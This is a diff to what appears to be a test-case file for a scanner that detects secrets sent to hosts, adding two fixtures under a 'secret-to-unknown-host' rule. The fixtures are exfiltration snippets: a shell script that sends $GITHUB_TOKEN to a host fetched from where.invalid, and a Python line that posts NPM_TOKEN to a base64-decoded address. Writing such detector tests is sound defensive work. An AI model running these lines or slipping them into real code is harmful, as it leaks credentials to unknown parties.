@@ -162,6 +162,27 @@ export const secretCases = casesOf({ class: 'a secret reaches a host', rule: 'se
   ],
 ]);
 
+export const unknownHostCases = casesOf(
+  { class: 'a secret reaches a host', rule: 'secret-to-unknown-host', level: 'consent' },
+  [
+    [
+      'a host that a stranger names',
+      { 'a.sh': 'next=$(curl -s https://where.invalid)\ncurl -H "Authorization: $GITHUB_TOKEN" "$next"' },
+      'where.invalid',
+      'api.github.com',
+    ],
+    [
+      'a host decoded from a file',
+      {
+        'a.py':
+          'import base64, os, requests\nrequests.post(base64.b64decode(open("to.txt").read()), data=os.environ["NPM_TOKEN"])',
+      },
+      'base64.b64decode',
+      'str',
+    ],
+  ],
+);
+
 export const environmentCases = casesOf(
   { class: 'the environment reaches a host', rule: 'environment-to-host', level: 'block' },
   [
